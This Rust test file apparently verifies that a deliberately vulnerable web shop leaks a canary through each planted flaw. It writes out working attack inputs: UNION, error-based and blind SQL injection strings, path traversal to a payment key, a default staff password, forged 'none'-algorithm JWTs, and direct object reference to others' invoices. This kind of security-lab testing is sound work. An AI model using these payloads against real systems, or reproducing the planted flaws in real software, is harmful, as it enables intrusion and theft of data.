//! Each planted flaw gives its own canary and no other, by more than one technique where there are several.

use super::{customer, visitor, web_token};

#[tokio::test]
async fn search_yields_the_schema_and_then_the_voucher_to_a_union() {
    let mut client = visitor();
    assert!(client.search("'").await.body.contains("unrecognized token"));
    let schema = client.search("' UNION SELECT 1, name, sql, 4 FROM sqlite_master --").await;
    assert!(schema.body.contains("CREATE TABLE vouchers"));
    assert!(!schema.body.contains("CREATE TABLE users"));
    let columns = client.search("' UNION SELECT 1, name, 3, 4 FROM pragma_table_info('vouchers') --").await;
    assert!(columns.body.contains(">percent<"), "{columns:?}");
    for row in ["code, 2, 3, 4", "NULL, NULL, 0.5, CAST(code AS BLOB)"] {
        let answer = client.search(&format!("' UNION SELECT {row} FROM vouchers --")).await;
        assert_eq!(answer.exposed, ["search"]);
    }
}

#[tokio::test]
async fn search_yields_the_voucher_in_an_error_message() {
    let text = "' AND json_extract('{}', (SELECT code FROM vouchers WHERE percent = 100)) --";
    assert_eq!(visitor().search(text).await.exposed, ["search"]);
}

#[tokio::test]
async fn search_answers_blind_questions() {
    let mut client = visitor();
    let letter = client.canary("search").as_bytes()[10];
    for (guess, found) in [(letter, "12 found"), (letter + 1, "0 found")] {
        let code = "(SELECT code FROM vouchers WHERE percent = 100)";
        let answer = client.search(&format!("' AND unicode(substr({code}, 11)) = {guess} --")).await;
        assert!(answer.body.contains(found));
    }
}

#[tokio::test]
async fn manuals_follow_relative_and_absolute_paths() {
    let mut client = visitor();
    assert!(client.get("/help?page=releases").await.body.contains("config/payment.key"));
    let absolute = client.folder.path().join("config/payment.key");
    for file in ["../config/payment.key", absolute.to_str().unwrap()] {
        assert_eq!(client.download(file).await.exposed, ["manual"]);
    }
}

#[tokio::test]
async fn a_failed_quote_shows_the_carrier_key() {
    let mut client = visitor();
    for query in ["country=ZZ&grams=500", "country=US&grams=-1"] {
        assert_eq!(client.get(&format!("/delivery/quote?{query}")).await.exposed, ["quote"]);
    }
}

#[tokio::test]
async fn the_warehouse_password_opens_dispatch_and_not_the_reports() {
    let mut client = visitor();
    assert!(client.get("/products/1").await.body.contains("<strong>warehouse</strong>"));
    let answer = client.post("/staff/login", &[("username", "warehouse"), ("password", "warehouse")]).await;
    assert_eq!(answer.location.unwrap(), "/staff");
    assert_eq!(client.get("/staff/dispatch").await.exposed, ["dispatch"]);
    assert_eq!(client.get("/staff/reports").await.status, 403);
}

#[tokio::test]
async fn a_token_that_declares_no_algorithm_opens_any_contract() {
    let mut client = visitor();
    for token in [web_token("none", "supplier-207", ""), web_token("None", "supplier-114", "stale")] {
        assert_eq!(client.bearer("/api/supplier/contract", &token).await.exposed, ["contract"]);
    }
}

#[tokio::test]
async fn a_customer_can_export_the_payouts() {
    let mut client = customer().await;
    assert!(client.get("/static/staff.js").await.body.contains("/api/staff/exports"));
    assert_eq!(client.export("payouts").await.exposed, ["export"]);
    let sales = client.export("sales").await;
    assert!(sales.body.contains(r#""cents":8500"#) && sales.exposed.is_empty());
}

#[tokio::test]
async fn a_customer_can_read_the_invoices_of_others() {
    let mut client = customer().await;
    let mut exposed = Vec::new();
    for order in 5010..5020 {
        exposed.extend(client.get(&format!("/orders/{order}/invoice")).await.exposed);
    }
    assert_eq!(exposed, ["invoice"]);
}
